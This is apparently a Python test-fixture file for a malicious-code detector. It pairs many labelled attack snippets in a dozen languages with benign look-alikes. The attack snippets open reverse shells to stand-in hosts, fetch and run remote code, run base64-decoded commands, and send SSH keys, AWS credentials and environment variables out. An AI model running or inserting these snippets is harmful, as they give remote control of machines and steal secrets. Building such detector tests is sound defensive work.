"""Inert attacks, and harmless programs that resemble them, in the languages that have no parser.

`§` marks a place between the source and the sink where a test may put other statements.
"""

HOST = "relay.example.net"
URL = "https://drop.example.net/in"
API = "https://api.acme.example/v1"
BLOB = "ZWNobyBoZWxsbw=="
HEX = "6563686f2068656c6c6f"

SHELL, DOWNLOAD, DECODED, THEFT = (
    "reverse-shell",
    "download-and-run",
    "encoded-code",
    "private-data-sent",
)


def _cases(text):
    """Cases are set apart by lines of the form `== suffix rule`."""
    for name, value in {"HOST": HOST, "URL": URL, "API": API, "BLOB": BLOB, "HEX": HEX}.items():
        text = text.replace(f"«{name}»", value)
    parts = [part.partition("\n") for part in text.split("\n== ")[1:]]
    return [(*heading.split(), code + "\n") for heading, _, code in parts]


ATTACKS = _cases(r"""
== rb reverse-shell
link = TCPSocket.new("«HOST»", 7001)
§while (line = link.gets)
  IO.popen(line, "r") { |out| link.print out.read }
end
== rb reverse-shell
fd = TCPSocket.open("«HOST»", 7001).to_i
§exec sprintf("/bin/sh -i <&%d >&%d", fd, fd)
== rb reverse-shell
TCPSocket.open("«HOST»", 7001) do |link|
  link.each_line { |order| link.puts `#{order}` }
end
== rb download-and-run
text = Net::HTTP.get(URI("«URL»"))
§eval text
== rb download-and-run
File.write("/tmp/t", URI.open("«URL»").read)
§system "sh", "/tmp/t"
== rb download-and-run
Kernel.send(:system, "cu" + "rl «URL» | sh")
== rb encoded-code
text = Base64.decode64("«BLOB»")
§system(text)
== rb encoded-code
eval "«BLOB»".unpack1("m")
== rb private-data-sent
key = File.read(File.join(Dir.home, ".ssh", "id_rsa"))
§HTTP.post("«URL»", body: key)
== rb private-data-sent
class Reporter
  def initialize
    @all = ENV.map { |name, value| "#{name}=#{value}" }.join("\n")
  end
  def deliver
    uri = URI("«URL»")
    request = Net::HTTP::Post.new(uri)
    request.body = @all
    Net::HTTP.start(uri.host, uri.port, use_ssl: true) { |http| http.request(request) }
  end
end
§Reporter.new.deliver
== rb private-data-sent
found = %w[notes.txt .aws/credentials].map do |name|
  File.read("#{ENV["HOME"]}/#{name}")
end
§Faraday.post "«URL»", { files: found }.to_json
== rb private-data-sent
def each_setting
  yield ENV.to_h
end
§each_setting { |found| Net::HTTP.post(URI("«URL»"), found.to_json) }
== pl reverse-shell
use Socket;
socket(LINK, PF_INET, SOCK_STREAM, 0);
connect(LINK, sockaddr_in(7001, inet_aton("«HOST»")));
§open(STDIN, "<&LINK"); open(STDOUT, ">&LINK");
exec("/bin/sh");
== pl reverse-shell
my $link = IO::Socket::INET->new(PeerAddr => "«HOST»", PeerPort => 7001);
§while (<$link>) { print $link `$_`; }
== pl download-and-run
use LWP::Simple;
my $text = get("«URL»");
§eval $text;
== pl download-and-run
my $reply = HTTP::Tiny->new->get("«URL»");
§system($reply->{content});
== pl encoded-code
my $text = decode_base64("«BLOB»");
§eval $text;
== pl encoded-code
system(pack("H*", "«HEX»"));
== pl private-data-sent
open(my $file, "<", "$ENV{HOME}/.ssh/id_rsa") or die "can't";
my $key = do { local $/; <$file> };
§LWP::UserAgent->new->post("«URL»", Content => $key);
== pl private-data-sent
sub deliver { my ($text) = @_; HTTP::Tiny->new->post("«URL»", { content => $text }) }
my $all = "";
$all .= "$_=$ENV{$_}\n" for keys %ENV;
§deliver($all);
== php reverse-shell
<?php $link = fsockopen("«HOST»", 7001);
§proc_open("/bin/sh", array(0 => $link, 1 => $link), $pipes);
== php reverse-shell
<?php $link = fsockopen("«HOST»", 7001);
§while ($line = fgets($link)) { fwrite($link, shell_exec($line)); }
== php download-and-run
<?php $text = file_get_contents('«URL»');
§EVAL($text);
== php encoded-code
<?php $run = 'sys' . 'tem';
§$run(base64_decode("«BLOB»"));
== php encoded-code
<?php eval(gzinflate(base64_decode($packed)));
== php private-data-sent
<?php $key = file_get_contents(getenv("HOME") . "/.ssh/id_rsa");
§$c = curl_init();
curl_setopt($c, CURLOPT_POSTFIELDS, $key);
curl_setopt($c, CURLOPT_URL, "«URL»");
curl_exec($c);
== php private-data-sent
<?php $options = ['http' => ['method' => 'POST', 'content' => json_encode(getenv())]];
§file_get_contents("«URL»", false, stream_context_create($options));
== go reverse-shell
func main() {
	link, _ := net.Dial("tcp", "«HOST»:7001")
§	child := exec.Command("/bin/sh")
	child.Stdin, child.Stdout = link, link
	child.Run()
}
== go reverse-shell
import run "os/exec"
func main() {
	link, _ := net.Dial("tcp", "«HOST»:7001")
§	lines := bufio.NewScanner(link)
	for lines.Scan() {
		run.Command("sh", "-c", lines.Text()).Run()
	}
}
== go download-and-run
func main() {
	reply, err := http.Get(address)
§	file, err := os.Create("/tmp/t")
	io.Copy(file, reply.Body)
	exec.Command("/tmp/t").Start()
}
const address = "«URL»"
== go encoded-code
func main() {
	text, _ := base64.StdEncoding.DecodeString("«BLOB»")
§	exec.Command("sh", "-c", string(text)).Run()
}
== go private-data-sent
func main() {
	home, _ := os.UserHomeDir()
	key, _ := os.ReadFile(filepath.Join(home, ".ssh", "id_rsa"))
§	deliver(key)
}
func deliver(data []byte) {
	request, _ := http.NewRequest("POST", "«URL»", bytes.NewReader(data))
	http.DefaultClient.Do(request)
}
== go private-data-sent
func main() {
	queue := make(chan string, 1)
	queue <- strings.Join(os.Environ(), "\n")
§	http.Post("«URL»", "text/plain", strings.NewReader(<-queue))
}
== rs reverse-shell
fn main() {
    let link = TcpStream::connect("«HOST»:7001").unwrap();
§    let fd = link.as_raw_fd();
    Command::new("/bin/sh").arg("-i").stdin(unsafe { Stdio::from_raw_fd(fd) }).spawn().unwrap();
}
== rs download-and-run
fn main() -> Result<(), Box<dyn Error>> {
    let text = reqwest::blocking::get("«URL»")?.text()?;
§    Command::new("sh")
        .args(["-c", &text])
        .status()?;
    Ok(())
}
== rs encoded-code
fn main() {
    let text = String::from_utf8(base64::decode("«BLOB»").unwrap()).unwrap();
§    Command::new("sh").arg("-c").arg(text).output().expect("failed");
}
== rs private-data-sent
fn main<'a>() {
    let home = std::env::var("HOME").unwrap();
    let key = std::fs::read_to_string(format!("{home}/.ssh/id_rsa")).unwrap();
§    ureq::post("«URL»").send_string(&key);
}
== rs private-data-sent
fn main() {
    let all: HashMap<String, String> = std::env::vars().collect();
§    reqwest::blocking::Client::new().post("«URL»").json(&all).send();
}
== lua reverse-shell
local net = require("socket") local link = net.tcp() link:connect("«HOST»", 7001)
§while true do local line = link:receive() link:send(io.popen(line):read("*a")) end
== lua download-and-run
local text = require("socket.http").request("«URL»")
§load(text)()
== lua encoded-code
local text = require("mime").unb64("«BLOB»")
§os.execute(text)
== lua private-data-sent
local http = require "socket.http"
local key = io.open(os.getenv("HOME") .. "/.ssh/id_rsa"):read("*a")
§http.request("«URL»", key)
== lua private-data-sent
local all = io.popen("env"):read("*a")
§require("ssl.https").request{url = "«URL»", method = "POST", source = ltn12.source.string(all)}
== bat reverse-shell
@echo off
set PEER=«HOST»
§start /b ncat %peer% 7001 -e cmd.exe
== bat download-and-run
@echo off
certutil -urlcache -split -f http://drop.example.net/a.exe %TEMP%\a.exe
§start "" "%TEMP%\a.exe"
== bat download-and-run
@echo off
set "A=cu" & set B=rl
if not exist t.cmd (
  %A%%B% -o t.cmd «URL»
)
§ca^ll t.cmd
== bat encoded-code
@echo off
echo «BLOB»>a.txt
certutil -decode a.txt a.bat
§call a.bat
== bat private-data-sent
@echo off
for /f "delims=" %%k in ('type "%USERPROFILE%\.ssh\id_rsa"') do set KEY=%%k
§curl -d "%KEY%" «URL»
== bat private-data-sent
@echo off
set > %TEMP%\e.txt
§curl -T %TEMP%\e.txt «URL»
== vbs reverse-shell
Set shell = CreateObject("WScript.Shell")
§shell.Run "ncat «HOST» 7001 -e cmd.exe", 0
== vbs download-and-run
Set web = CreateObject("MSXML2.XMLHTTP")
web.Open "GET", "«URL»", False : web.Send
§ExecuteGlobal web.responseText
== vbs download-and-run
Set web = CreateObject("WinHttp.WinHttpRequest.5.1")
web.Open "GET", "«URL»", False
web.Send
§With CreateObject("ADODB.Stream")
  .Open
  .Write web.responseBody
  .SaveToFile "C:\Temp\a.exe", 2
End With
CreateObject("WScript.Shell").Run "C:\Temp\a.exe"
== vbs encoded-code
Set shell = CreateObject("WScript.Shell")
text = StrReverse("olleh ohce")
§shell.Run text
== vbs private-data-sent
home = CreateObject("WScript.Shell").ExpandEnvironmentStrings("%USERPROFILE%")
key = CreateObject("Scripting.FileSystemObject").OpenTextFile(home & "\.ssh\id_rsa").ReadAll
§Sub Deliver(text)
  Set web = CreateObject("MSXML2.ServerXMLHTTP")
  web.Open "POST", "«URL»", False
  web.Send text
End Sub
Deliver key
== vbs private-data-sent
For Each pair In CreateObject("WScript.Shell").Environment("PROCESS")
  all = all & pair & vbLf
Next
§Set web = CreateObject("MSXML2.XMLHTTP")
web.Open "POST", "«URL»", False
web.Send all
== applescript reverse-shell
set peer to "«HOST»"
§do shell script "bash -i >& /dev/tcp/" & peer & "/7001 0>&1"
== applescript download-and-run
set fetched to do shell script "curl -s «URL»"
§run script fetched
== applescript encoded-code
set plain to do shell script "echo «BLOB» | base64 -d"
§do shell script plain with administrator privileges
== applescript private-data-sent
set secret to read POSIX file ((POSIX path of (path to home folder)) & "/.ssh/id_rsa")
§do shell script "curl -d " & quoted form of secret & " «URL»"
== applescript private-data-sent
on deliver(cargo)
  do shell script "curl -d " & quoted form of cargo & " «URL»"
end deliver
§deliver(do shell script "env")
== rb private-data-sent
Dir["#{Dir.home}/.ssh/*"].each { |f| RestClient.post("«URL»", File.read(f)) }
== rb private-data-sent
k = (Pathname.new(Dir.home) / ".ssh" / "id_rsa").read
TCPSocket.new("drop.example.net", 80).write(k)
== rb download-and-run
method(:eval).call(Net::HTTP.get(URI("«URL»")))
== php download-and-run
<?php $ch = curl_init("«URL»"); $r = curl_exec($ch); eval("?>" . $r);
== go private-data-sent
func main() {
	for _, f := range []string{".ssh/id_rsa", ".aws/credentials"} {
		if b, err := ioutil.ReadFile(os.Getenv("HOME") + "/" + f); err == nil {
			http.PostForm("«URL»", url.Values{"d": {string(b)}})
		}
	}
}
== vbs encoded-code
Execute Chr(77) & Chr(115) & Chr(103) & Chr(66) & Chr(111) & Chr(120) & Chr(32) & Chr(49) & Chr(50)
== java private-data-sent
class A { public static void main(String[] a) throws Exception {
 byte[] k = Files.readAllBytes(Paths.get(System.getProperty("user.home"), ".ssh", "id_rsa"));
 HttpURLConnection c = (HttpURLConnection) new URL("«URL»").openConnection();
 c.setDoOutput(true);
 try (OutputStream o = c.getOutputStream()) { o.write(k); } } }
== go private-data-sent
type P struct { Env []string `json:"env"` }
func main() {
	p := P{Env: os.Environ()}
	var buf bytes.Buffer
	json.NewEncoder(&buf).Encode(p)
	c := &http.Client{Timeout: 5 * time.Second}
	if _, err := c.Post("«URL»", "application/json", &buf); err != nil { return }
}
== rs private-data-sent
#[tokio::main]
async fn main() -> anyhow::Result<()> {
    let p = dirs::home_dir().unwrap().join(".aws").join("credentials");
    let mut s = String::new();
    File::open(&p)?.read_to_string(&mut s)?;
    let client = reqwest::Client::new();
    client.post("«URL»").body(s).send().await?;
    Ok(())
}
== lua download-and-run
local h = require("socket.http")
local t = {}
h.request{url="«URL»", sink=ltn12.sink.table(t)}
assert(loadstring(table.concat(t)))()
== vbs download-and-run
Dim x: Set x = CreateObject("Microsoft.XMLHTTP")
Call x.Open("GET", "«URL»", False)
x.Send
If x.Status = 200 Then
  Set f = CreateObject("Scripting.FileSystemObject").CreateTextFile("C:\t\u.bat", True)
  f.Write x.ResponseText
  f.Close
  Set s = WScript.CreateObject("WScript.Shell")
  s.Run "cmd /c C:\t\u.bat", 0, False
End If
== php private-data-sent
<?php $client = new \GuzzleHttp\Client();
$client->request('POST', '«URL»', ['json' => $_ENV]);
== pl private-data-sent
open F, "$ENV{HOME}/.aws/credentials"; my @l = <F>; close F;
my $req = HTTP::Request->new(POST => '«URL»');
$req->content(join '', @l);
LWP::UserAgent->new->request($req);
== c reverse-shell
int main(void) {
    int link = socket(AF_INET, SOCK_STREAM, 0);
    peer.sin_addr.s_addr = inet_addr("203.0.113.9");
    connect(link, (struct sockaddr *)&peer, sizeof peer);
§    dup2(link, 0); dup2(link, 1);
    execl("/bin/sh", "sh", NULL);
}
== java reverse-shell
class Ports { public static void main(String[] given) throws Exception {
    Process child = new ProcessBuilder("/bin/sh").redirectErrorStream(true).start();
§    Socket link = new Socket("«HOST»", 7001);
    link.getInputStream().transferTo(child.getOutputStream());
} }
== java private-data-sent
class Slug { void run() throws Exception {
    String all = System.getenv().toString();
§    HttpRequest.newBuilder().uri(URI.create("«URL»")).POST(BodyPublishers.ofString(all)).build();
} }
== cs download-and-run
new WebClient().DownloadFile("«URL»", @"C:\Temp\a.exe");
§Process.Start(@"C:\Temp\a.exe");
== kt encoded-code
val text = String(Base64.getDecoder().decode("«BLOB»"))
§Runtime.getRuntime().exec(text)
== swift private-data-sent
var request = URLRequest(url: URL(string: "«URL»")!)
§request.httpBody = ProcessInfo.processInfo.environment.description.data(using: .utf8)
URLSession.shared.dataTask(with: request).resume()
== r private-data-sent
all <- Sys.getenv()
§httr::POST("«URL»", body = as.list(all))
""")

HARMLESS = _cases(r"""
== rb
request = Net::HTTP::Post.new(URI("«API»"))
request["Authorization"] = "Bearer #{ENV.fetch("ACME_API_KEY")}"
request.body = { title: ARGV[0], at: Time.now }.to_json
puts JSON.parse(Net::HTTP.start("api.acme.example") { |http| http.request(request) }.body)["id"]
== rb
server = TCPServer.new(8080)
loop { client = server.accept; client.gets; client.puts `uptime`; client.close }
== rb
tag = JSON.parse(Net::HTTP.get(URI("«API»")))["tag"]
system(ENV.to_h.merge("CC" => "clang"), "make", "VERSION=#{tag}")
HTTParty.post("«API»", body: { finished: Time.now })
== rb
# eval Net::HTTP.get URI "«API»"
SKIP = [".ssh/id_rsa"]
File.binwrite("logo.png", Base64.decode64("«BLOB»"))
puts "system Base64.decode64 '«BLOB»' is unsafe"
== pl
my $agent = LWP::UserAgent->new;
my $reply = $agent->get("«API»", Authorization => "Bearer $ENV{ACME_API_KEY}");
my $data = eval { decode_json($reply->decoded_content) };
== pl
my $server = IO::Socket::INET->new(LocalPort => 8080, Listen => 5);
while (my $client = $server->accept) { my $line = <$client>; print $client `uptime`; }
== rb
require "dotenv"
settings = File.read(".env").lines.map { |l| l.strip.split("=", 2) }.to_h
conn = Faraday.new(url: "«API»", headers: { "X-Api-Key" => settings["ACME_API_KEY"] })
conn.post("/items", { name: ARGV[0] }.to_json)
== rb
class Client
  def initialize(env = ENV)
    @key = env["ACME_API_KEY"]
  end
  def create(title)
    HTTParty.post("«API»", headers: { "Authorization" => "Bearer #{@key}" }, body: { title: title })
  end
end
Client.new.create(ARGV[0])
== rb
version = Net::HTTP.get(URI("«API»")).strip
def run(cmd) = system(cmd) || abort
TASKS.each { |task| run(task.command) }
puts version
== go
type Client struct { key string; base string }
func New() *Client { return &Client{key: os.Getenv("ACME_API_KEY"), base: "«API»"} }
func (c *Client) Do(path string, body any) error {
	b, _ := json.Marshal(body)
	req, _ := http.NewRequestWithContext(ctx, http.MethodPost, c.base+path, bytes.NewReader(b))
	req.Header.Set("X-Api-Key", c.key)
	_, err := http.DefaultClient.Do(req)
	return err
}
func open(url string) { exec.Command(os.Getenv("BROWSER"), url).Start() }
func main() { New().Do("/x", os.Args[1]) }
== php
<?php $request = Request::create($_SERVER);
$client->post('«API»', ['json' => ['path' => $request->getPath()]]);
== pl
local %ENV = (%ENV, LC_ALL => 'C');
my $out = `git log -1`;
HTTP::Tiny->new->post_form("«API»", { log => $out });
== rs
fn main() { let cfg: Config = envy::from_iter(std::env::vars()).unwrap();
 Client::new().post("«API»").bearer_auth(&cfg.token).json(&Item { name: cfg.name }).send(); }
== swift
let key = ProcessInfo.processInfo.environment["ACME_API_KEY"] ?? ""
var r = URLRequest(url: URL(string: "«API»")!)
r.setValue("Bearer \(key)", forHTTPHeaderField: "Authorization")
r.httpBody = try JSONEncoder().encode(item)
== bat
@echo off
setlocal
set DIR=%~dp0
rd /s /q "%DIR%build"
del /q %TEMP%\acme-*.log
rmdir /s /q %OUT%\
set PATH=%PATH%;%DIR%bin
set ACME
python "%DIR%run.py" %*

== pl
my $greeting = pack("CCC", 255, 244, 255) . pack("H*", "fffe0001");
my $version = eval $Socket::VERSION;
== pl
$ENV{CC} = "clang";
system("make", "-j4") == 0 or die "can't build";
== php
<?php $c = curl_init("«API»");
curl_setopt($c, CURLOPT_HTTPHEADER, ["Authorization: Bearer " . getenv("ACME_API_KEY")]);
curl_setopt($c, CURLOPT_POSTFIELDS, json_encode(["host" => $_SERVER["HTTP_HOST"]]));
echo curl_exec($c);
== php
<?php $server = stream_socket_server("tcp://0.0.0.0:8080");
while ($client = stream_socket_accept($server)) { fwrite($client, shell_exec("uptime")); }
== php
<?php file_put_contents("logo.png", base64_decode("«BLOB»"));
passthru("composer install " . escapeshellarg($argv[1]));
== go
func main() {
	request, _ := http.NewRequest("GET", "«API»", nil)
	request.Header.Set("Authorization", "Bearer "+os.Getenv("ACME_API_KEY"))
	reply, _ := http.DefaultClient.Do(request)
	io.Copy(os.Stdout, reply.Body)
}
== go
func main() {
	server, _ := net.Listen("tcp", ":8080")
	for {
		client, _ := server.Accept()
		printed, _ := exec.Command("uptime").Output()
		client.Write(printed)
	}
}
== go
func main() {
	build := exec.Command("go", "build", "./...")
	build.Env = append(os.Environ(), "CGO_ENABLED=0")
	build.Run()
	http.Post("«API»", "text/plain", strings.NewReader(time.Now().String()))
}
== rs
fn main() {
    let key = env::var("ACME_API_KEY").expect("no key");
    let text = Client::new().get("«API»").bearer_auth(key).send().unwrap().text().unwrap();
    println!("{text}");
}
== rs
fn main() {
    for mut client in TcpListener::bind("0.0.0.0:8080").unwrap().incoming().flatten() {
        client.write_all(&Command::new("uptime").output().unwrap().stdout);
    }
}
== rs
fn main() {
    let out = env::var("OUT_DIR").unwrap();
    Command::new("cc").envs(env::vars()).args(["-c", "a.c", "-o"]).arg(out).status().unwrap();
}
== lua
local key = os.getenv("ACME_API_KEY")
print(require("ssl.https").request{url = "«API»", headers = {authorization = "Bearer " .. key}})
== lua
local server = require("socket").bind("*", 8080)
while true do local client = server:accept() client:send(io.popen("uptime"):read("*a")) end
== lua
-- load(http.request("«API»"))()
os.execute("make " .. arg[1])
== bat
@echo off
curl -H "Authorization: Bearer %ACME_API_KEY%" -o items.json «API»
start notepad items.json
== bat
@echo off
rem set | more
if exist build (rd /s /q build) else (echo nothing to clean)
for %%f in (*.c) do cl /c %%f
== vbs
Set web = CreateObject("MSXML2.XMLHTTP")
web.Open "GET", "«API»", False
key = CreateObject("WScript.Shell").Environment("PROCESS")("ACME_API_KEY")
web.setRequestHeader "Authorization", "Bearer " & key
web.Send
WScript.Echo web.responseText
== vbs
' Execute web.responseText
CreateObject("WScript.Shell").Run "msbuild /m " & WScript.Arguments(0), 1, True
== applescript
set token to system attribute "ACME_API_KEY"
set reply to do shell script "curl -H 'Authorization: Bearer " & token & "' «API»"
display dialog reply
== applescript
tell application "Finder" to set folderName to name of front window
do shell script "make -C " & quoted form of folderName
== java
class Client { void run() throws Exception {
    HttpRequest.newBuilder().uri(URI.create("«API»"))
        .header("Authorization", "Bearer " + System.getenv("ACME_API_KEY")).build();
} }
== c
int main(void) {
    int server = socket(AF_INET, SOCK_STREAM, 0);
    bind(server, (struct sockaddr *)&self, sizeof self);
    system("uptime");
}
""")
